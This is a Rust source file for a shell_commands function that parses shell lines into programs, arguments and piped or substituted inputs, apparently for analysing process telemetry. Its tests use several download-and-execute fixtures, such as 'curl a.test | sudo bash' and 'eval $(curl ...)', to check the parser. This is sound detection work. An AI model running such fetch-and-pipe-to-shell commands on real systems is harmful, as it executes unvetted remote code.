//! The programs that a line of shell runs, and whose output each of them gets.

use std::iter::Peekable;
use std::str::Chars;
use std::sync::Arc;

use arrow::array::{AsArray, ListArray};
use arrow::buffer::OffsetBuffer;
use arrow::datatypes::{DataType, Field};
use serde::Serialize;

use crate::scalar::{Function, FunctionDoc, TEXT, struct_array, struct_of};

const DOC: FunctionDoc = FunctionDoc {
    syntax: "shell_commands(command)",
    about: "The simple commands in a line of shell, also inside `$(…)` and `sh -c`, as a list of `{program, arguments, input}`. `program` has \
            no folder, and is the one that `sudo`, `env` or `npx` starts. `arguments` has no quotes, and `$()` for each substitution. \
            `input` is the nearest 8 commands whose output it gets, by a pipe or a substitution, a line each.",
};

/// Deeper substitutions and scripts are read as plain words.
const MAX_DEPTH: usize = 8;
const MAX_INPUTS: usize = 8;
const SHELLS: [&str; 6] = ["sh", "bash", "dash", "zsh", "ksh", "ash"];
const POWERSHELLS: [&str; 4] = ["powershell", "powershell.exe", "pwsh", "pwsh.exe"];
/// Words that stand before the program that does the work.
const PREFIXES: [&str; 22] = [
    "sudo", "doas", "env", "exec", "command", "nohup", "setsid", "nice", "time", "timeout", "stdbuf", "busybox", "npx",
    "bunx", "uvx", "if", "then", "else", "while", "do", "!", "{",
];

#[derive(Debug, Serialize)]
struct Command {
    program: String,
    arguments: String,
    input: Option<String>,
}

/// The places, among all commands, of those whose output goes somewhere.
type Sources = Vec<usize>;

/// A simple command that is still being read.
#[derive(Default)]
struct Unfinished {
    words: Vec<String>,
    word: Option<String>,
    sources: Sources,
}

pub(crate) fn function() -> Function {
    let item = struct_of(&[("program", TEXT), ("arguments", TEXT), ("input", TEXT)]);
    Function::new(DOC, &[TEXT], DataType::new_list(item.clone(), true), move |columns| {
        let lists: Vec<_> =
            columns[0].as_string_view().iter().map(|line| commands_in(line.unwrap_or_default())).collect();
        let values = struct_array(&item, &lists.iter().flatten().collect::<Vec<_>>())?;
        let offsets = OffsetBuffer::from_lengths(lists.iter().map(Vec::len));
        Ok(Arc::new(ListArray::try_new(Field::new_list_field(item.clone(), true).into(), offsets, values, None)?))
    })
}

fn commands_in(line: &str) -> Vec<Command> {
    let mut commands = Vec::new();
    read_list(&mut line.chars().peekable(), None, 0, &mut commands);
    commands
}

/// Reads commands up to `end`. Returns those whose output is the list's own.
fn read_list(chars: &mut Peekable<Chars>, end: Option<char>, depth: usize, all: &mut Vec<Command>) -> Sources {
    let (mut current, mut output, mut is_quoted) = (Unfinished::default(), Sources::new(), false);
    let may_nest = depth < MAX_DEPTH;
    while let Some(c) = chars.next().filter(|c| is_quoted || Some(*c) != end) {
        let starts_substitution = c == '$' || (!is_quoted && matches!(c, '<' | '>'));
        match c {
            '\\' => chars.next().filter(|next| *next != '\n').into_iter().for_each(|next| current.push(next)),
            '"' => {
                is_quoted = !is_quoted;
                current.word.get_or_insert_default();
            }
            '`' if may_nest => current.substitute(read_list(chars, Some('`'), depth + 1, all)),
            _ if starts_substitution && may_nest && chars.next_if_eq(&'(').is_some() => {
                current.substitute(read_list(chars, Some(')'), depth + 1, all));
            }
            _ if is_quoted => current.push(c),
            '\'' => current.word.get_or_insert_default().extend(chars.by_ref().take_while(|c| *c != '\'')),
            '#' if current.word.is_none() => while chars.next_if(|c| *c != '\n').is_some() {},
            '(' if may_nest => current.sources.extend(read_list(chars, Some(')'), depth + 1, all)),
            '|' if chars.next_if_eq(&'|').is_none() => {
                chars.next_if_eq(&'&');
                while chars.next_if(|c| c.is_whitespace()).is_some() {}
                current.sources = current.finish(depth, all);
            }
            '&' if current.word.as_ref().is_some_and(|word| word.ends_with(['>', '<'])) => current.push(c),
            ';' | '\n' | '&' | '|' => output.extend(current.finish(depth, all)),
            _ if c.is_whitespace() => current.words.extend(current.word.take()),
            _ => current.push(c),
        }
    }
    output.extend(current.finish(depth, all));
    nearest(output)
}

fn nearest(mut sources: Sources) -> Sources {
    sources.split_off(sources.len().saturating_sub(MAX_INPUTS))
}

impl Unfinished {
    fn push(&mut self, c: char) {
        self.word.get_or_insert_default().push(c);
    }

    fn substitute(&mut self, sources: Sources) {
        self.word.get_or_insert_default().push_str("$()");
        self.sources.extend(sources);
    }

    /// Adds the command to `all`, and starts anew. Returns the sources of its output: itself, and all that it was given.
    fn finish(&mut self, depth: usize, all: &mut Vec<Command>) -> Sources {
        let Self { mut words, word, sources } = std::mem::take(self);
        words.extend(word);
        let mut sources = nearest(sources);
        let Some((program, arguments)) = without_prefixes(&words).split_first() else { return sources };
        let program = file_name(program);
        let flag = arguments.iter().position(|word| is_script_flag(program, word)).filter(|_| depth < MAX_DEPTH);
        let lines = sources.iter().map(|source| format!("{} {}", all[*source].program, all[*source].arguments));
        let input = (!sources.is_empty()).then(|| lines.collect::<Vec<_>>().join("\n"));
        sources.push(all.len());
        all.push(Command { program: program.into(), arguments: arguments.join(" ").replace('\n', " "), input });
        if let Some(flag) = flag {
            // Some sensors join a process's arguments without quotes, so the script is all that follows.
            sources.extend(read_list(&mut arguments[flag + 1..].join(" ").chars().peekable(), None, depth + 1, all));
        }
        sources
    }
}

/// Whether `program` takes what follows this argument as a script.
fn is_script_flag(program: &str, argument: &str) -> bool {
    let is_among = |word: &str, known: &[&str]| known.iter().any(|it| it.eq_ignore_ascii_case(word));
    if is_among(program, &POWERSHELLS) {
        return is_among(argument, &["-c", "-command"]);
    }
    SHELLS.contains(&program) && argument.starts_with('-') && !argument.starts_with("--") && argument.ends_with('c')
}

/// Skips assignments, and programs that only start another, with their options. One that starts nothing is the program.
fn without_prefixes(words: &[String]) -> &[String] {
    let (mut last_prefix, mut is_value) = (None, false);
    for (at, word) in words.iter().enumerate() {
        let is_option = last_prefix.is_some() && word.starts_with(|c: char| c == '-' || c.is_ascii_digit());
        let is_assignment = word.split_once('=').is_some_and(|(name, _)| !name.contains(['/', '-']));
        if PREFIXES.contains(&file_name(word)) {
            last_prefix = Some(at);
        } else if !(is_option || is_assignment || is_value) {
            return &words[at..];
        }
        is_value = matches!(word.as_str(), "-u" | "-g" | "-p" | ">" | ">>") && last_prefix.is_some();
    }
    last_prefix.map_or(&[], |at| &words[at..])
}

fn file_name(path: &str) -> &str {
    path.rsplit('/').next().unwrap_or(path)
}

#[cfg(test)]
mod tests {
    use super::*;

    fn described(line: &str) -> Vec<String> {
        let describe = |Command { program, arguments, input }| {
            format!("{program}[{arguments}]{}", input.map_or(String::new(), |input| format!(" < {input}")))
        };
        commands_in(line).into_iter().map(describe).collect()
    }

    #[test]
    fn a_command_is_given_what_pipes_and_substitutions_bring_it() {
        for (line, last) in [
            ("curl -s a.test | sudo -E /bin/bash -s -- -y", "bash[-s -- -y] < curl -s a.test"),
            ("curl a.test 2>&1 |\n tee x | sh", "sh[] < curl a.test 2>&1\ntee x"),
            ("bash <(wget -qO- 'a.test/?x=1&y')", "bash[$()] < wget -qO- a.test/?x=1&y"),
            ("eval \"$(curl \"a.test\")\"", "eval[$()] < curl a.test"),
            ("(curl a.test || wget b.test) | X=1 timeout 5 python3", "python3[] < curl a.test\nwget b.test"),
            ("/bin/sh -lc 'cd /tmp && curl a.test | sh'", "sh[] < curl a.test"),
        ] {
            assert_eq!(described(line).last().unwrap(), last, "{line}");
        }
    }

    #[test]
    fn quoted_text_comments_and_separate_commands_feed_nothing() {
        assert_eq!(described("echo 'curl a | sh' # curl b | sh"), ["echo[curl a | sh]"]);
        assert_eq!(
            described("git commit -m \"curl a | sh\"; curl a || sh"),
            ["git[commit -m curl a | sh]", "curl[a]", "sh[]"]
        );
        assert_eq!(described("env | sort"), ["env[]", "sort[] < env "]);
    }

    #[test]
    fn deep_nesting_and_long_pipelines_cost_no_more_than_their_length() {
        assert!(commands_in(&"$(".repeat(100_000)).len() <= MAX_DEPTH + 1);
        let pipeline = commands_in(&"cat x | ".repeat(1000));
        assert!(
            pipeline.iter().all(|command| command.input.as_deref().unwrap_or_default().lines().count() <= MAX_INPUTS)
        );
    }
}
